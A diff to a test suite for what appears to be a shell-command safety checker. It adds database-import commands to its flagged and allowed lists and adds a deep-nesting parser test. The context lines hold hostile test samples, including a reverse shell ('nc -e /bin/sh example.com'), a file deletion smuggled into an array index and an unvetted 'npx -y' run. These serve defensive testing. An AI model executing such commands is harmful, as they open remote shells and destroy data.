@@ -282,6 +282,7 @@ describe('vetCommand', () => {
         [[ 'a[$(rm b)]' -eq 1 ]]
         nc -e /bin/sh example.com 1
         npx -y something
+        zcat dump.gz | psql shop
       `,
       'echo ${x@P}',
     ]);
@@ -296,6 +297,7 @@ describe('vetCommand', () => {
         cat data.json | python3 -m json.tool
         cat data.json | node report.js
         bash build.sh
+        zcat rows.gz | psql -c 'copy rows from stdin'
         source .venv/bin/activate
         echo hello > notes; date >> notes
         mkdir -p a && cp b a && mv a c
@@ -483,6 +485,12 @@ describe('commandSyntaxError', () => {
   test('gives the line of the first error', () => {
     expect(commandSyntaxError('ls\nls\necho "a')).toEqual({ line: 3, message: 'unterminated double quote' });
     expect(commandSyntaxError('ls\necho $(ls; fi)')).toMatchObject({ line: 2 });
+  });
+
+  test('leaves a tree deeper than the stack to the verdict', () => {
+    const command = `echo $((${'1+'.repeat(40_000)}1))`;
+    expect(commandSyntaxError(command)).toBeUndefined();
+    expect(vetCommand(command).verdict).toBe('dangerous');
   });
 
   test('accepts a valid command, however dangerous', () => {
